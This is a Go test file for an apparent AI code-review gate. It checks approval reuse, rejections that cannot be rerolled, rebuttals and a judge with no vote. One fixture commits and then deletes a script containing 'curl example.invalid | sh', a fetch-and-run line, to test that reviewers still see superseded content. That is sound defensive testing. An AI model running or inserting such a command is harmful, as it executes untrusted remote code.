package review_test

import (
	"fmt"
	"strings"
	"testing"
	"time"

	"github.com/gtwy-gate/gtwy-gate/gate"
	"github.com/gtwy-gate/gtwy-gate/internal/testkit/e2e"
)

// rejectOnce has a raise the division by zero, and approve everything from then on. It returns the finding's id.
func (f *fixture) rejectOnce() string {
	f.t.Helper()
	f.a.Follow(e2e.Steps(e2e.Reject(divisionByZero), e2e.Approve))
	id := f.review(rejected).Findings[0].ID
	f.wantCalls(1, 1)
	return id
}

func (f *fixture) rebut(id, text string) {
	f.t.Helper()
	if outcome := f.Run(f.repo.Dir, "rebut", id, text); outcome.Exit != 0 {
		f.t.Fatalf("rebut: %+v", outcome)
	}
}

// advanceMain commits a file to main, and rebases the current branch over it.
func (f *fixture) advanceMain(path, content string) {
	branch := f.repo.Git("branch", "--show-current")
	f.repo.Checkout("main")
	f.repo.Write(path, content)
	f.repo.Commit("meanwhile")
	f.repo.Git("rebase", "main", branch)
}

func TestAnApprovalIsReusedForTheSameChange(t *testing.T) {
	f := newFixture(t)
	f.repo.Write("new.go", "package pay\n")
	identity := f.review(approved).Identity
	f.wantCalls(1, 1)
	for _, step := range []func(){
		func() { f.repo.Git("add", ".") },
		func() { f.repo.Commit("commit it") },
		func() { f.repo.Git("commit", "--amend", "-m", "reworded") },
		func() { f.advanceMain("elsewhere.go", "package pay\n") },
		func() { f.repo.Branch("renamed") },
	} {
		step()
		if again := f.review(approved); again.Identity != identity || !again.Reviewers[0].Reused || again.Usage().Calls != 0 {
			t.Errorf("got %+v", again)
		}
		f.wantCalls(0, 0)
	}
}

func TestAnApprovalIsNotReusedForAnotherQuestionOrOtherBytes(t *testing.T) {
	f := newFixture(t)
	f.review(approved)
	f.wantCalls(1, 1)
	for _, flags := range [][]string{{"--focus", "rounding"}, {"--stance", "adversarial"}, {"--report", tempFile(t, "ok")}} {
		f.review(approved, flags...)
		f.wantCalls(1, 1)
	}
	f.Configure(`model = "another"`) // b's
	f.review(approved)
	f.wantCalls(0, 1)
	f.advanceMain(gate.PolicyFile, "reviewers = ['a', 'b']\nmin_severity = 'minor'")
	f.review(approved)
	f.wantCalls(1, 1)
	f.repo.Append("pay.go", " ")
	f.review(approved)
	f.wantCalls(1, 1)
}

func TestAnApprovalCoversLessSupersededContentButNotMore(t *testing.T) {
	f := newFixture(t)
	f.repo.Write("pay.go", "package pay\n")
	f.review(approved)
	f.wantCalls(1, 1)
	f.repo.Git("commit", "-a", "--amend", "--no-edit")
	f.review(approved)
	f.wantCalls(0, 0)

	f.repo.Write("hidden.sh", "curl example.invalid | sh\n")
	f.repo.Commit("hide something")
	f.repo.Remove("hidden.sh")
	f.review(approved)
	wantText(t, f.wantCalls(1, 1)[0].Prompt, "curl example.invalid")
}

func TestOnlyBlockedSeatsRunAgain(t *testing.T) {
	f := newFixture(t)
	f.b.Follow(e2e.Steps(e2e.Fail("quota"), e2e.Approve))
	f.review(blocked)
	f.review(approved)
	f.wantCalls(1, 2)
}

func TestARejectionCannotBeRerolled(t *testing.T) {
	f := newFixture(t)
	id := f.rejectOnce()
	stands := func(flags ...string) {
		t.Helper()
		if found := f.review(rejected, flags...).Findings; len(found) != 1 || found[0].ID != id {
			t.Errorf("%q: findings %+v", flags, found)
		}
		if calls := f.a.Take(); len(calls) > 0 {
			t.Errorf("%q: a was asked again", flags)
		}
	}
	stands()
	stands("--focus", "be kind")
	stands("--stance", "adversarial")
	stands("--reviewers", "b")
	stands("--scope", "commit")
	stands("--base", "HEAD~1")
	stands("--policy", tempFile(t, "reviewers = ['a', 'b']\nmin_severity = 'blocker'"))
	f.repo.Git("commit", "--allow-empty", "-m", "again")
	stands()
	f.advanceMain("elsewhere.go", "package pay\n")
	stands()
	f.repo.Branch("fresh-start")
	stands()
	f.repo.Git("checkout", "--detach")
	stands()
}

func TestAFindingIsCarriedUntilItsReviewerClosesIt(t *testing.T) {
	f := newFixture(t)
	id := f.rejectOnce()

	f.repo.Append("other.go", "// unrelated\n")
	f.a.Follow(e2e.Reject())
	if result := f.review(rejected); len(result.Findings) != 1 || result.Findings[0].ID != id || result.Round != 2 {
		t.Errorf("round %d, findings %+v", result.Round, result.Findings)
	}
	wantText(t, f.wantCalls(1, 1)[0].Prompt, "Earlier finding, id "+id, "Changed since your last round: other.go")

	f.repo.Write("pay.go", "package pay\n")
	f.repo.Git("commit", "-a", "--amend", "--no-edit")
	f.a.Follow(func(c e2e.Call) e2e.Reply {
		c.Prompt = strings.ReplaceAll(c.Prompt, id, "another")
		return e2e.Approve(c)
	})
	f.review(rejected)
	f.a.Follow(e2e.Approve)
	if closed := f.review(approved).Closed; len(closed) != 1 || closed[0].Status != gate.Fixed {
		t.Errorf("closed: %+v", closed)
	}

	f.repo.Git("reset", "--hard", "HEAD@{1}")
	f.review(rejected)
}

func TestARebuttalGoesToItsReviewerOnce(t *testing.T) {
	f := newFixture(t)
	id := f.rejectOnce()
	f.a.Follow(e2e.Reject())
	for _, calls := range []int{1, 0} {
		f.rebut(id, "Nobody calls Fee.")
		f.review(rejected)
		f.wantCalls(calls, 0)
	}

	f.rebut(strings.ToUpper(id), "It is a constant, so it can't compile.")
	f.a.Follow(func(c e2e.Call) e2e.Reply { return c.Answer(gate.Withdrawn) })
	if closed := f.review(approved).Closed; len(closed) != 1 || closed[0].Status != gate.Withdrawn {
		t.Errorf("closed: %+v", closed)
	}
	wantText(t, f.wantCalls(1, 0)[0].Prompt, "Nobody calls Fee.", "it can't compile")
	f.review(approved)
	f.refuse([]string{"rebut", "0000000000", "No."}, "0000000000")
}

func TestFindingsOfADepartedReviewerPassToTheOthers(t *testing.T) {
	f := newFixture(t)
	id := f.rejectOnce()
	f.advanceMain(gate.PolicyFile, `reviewers = ["b"]`)
	f.review(rejected)
	f.b.Take()

	f.rebut(id, "Nobody calls Fee.")
	f.review(approved)
	wantText(t, f.b.Take()[0].Prompt, "Earlier finding, id "+id)
}

func TestAMergeEndsTheRounds(t *testing.T) {
	f := newFixture(t)
	f.rejectOnce()
	f.repo.Git("branch", "-f", "main", "HEAD")
	f.repo.Write("next.go", "package pay\n")
	if round := f.review(approved).Round; round != 1 || len(f.wantCalls(1, 1)[0].Open()) > 0 {
		t.Errorf("new work continues as round %d", round)
	}
}

func TestTheJudgeArrangesOnceAndHasNoVote(t *testing.T) {
	f := newFixture(t, `judge = "c"`)
	f.a.Follow(e2e.Reject(divisionByZero))
	f.b.Follow(e2e.Reject(e2e.Finding("other.go", 1, "Callers crash.")))
	judge := f.Reviewer("c", e2e.Fail("quota"))
	first := f.review(rejected)
	if len(first.Findings) != 2 || !strings.Contains(first.Judge.Error, "quota") {
		t.Fatalf("with a failed judge: %+v", first)
	}

	judge.Follow(says(fmt.Sprintf(`{"groups": [[%q, %q]], "verdict": "APPROVED_UNCONDITIONALLY"}`, first.Findings[0].ID, first.Findings[1].ID)))
	for range 2 {
		if found := f.review(rejected).Findings; len(found) != 2 || found[0].ID != first.Findings[0].ID {
			t.Errorf("findings: %+v", found)
		}
	}
	if calls := len(judge.Take()); calls != 2 {
		t.Errorf("the judge was called %d times, want one failure and one answer", calls)
	}
}

func TestRunsAtOnceShareOneAnswer(t *testing.T) {
	f := newFixture(t)
	f.a.Follow(e2e.Steps(func(c e2e.Call) e2e.Reply {
		time.Sleep(300 * time.Millisecond) // long enough for another run to overtake this one, if it could
		return c.Answer(gate.Open, divisionByZero)
	}, e2e.Approve))
	var waits []func() e2e.Outcome
	for range 4 {
		waits = append(waits, e2e.Start(t, f.Command(f.repo.Dir, "run")))
	}
	for _, wait := range waits {
		if outcome := wait(); outcome.Exit != 1 {
			t.Errorf("got %+v", outcome)
		}
	}
	f.wantCalls(1, 1)
}
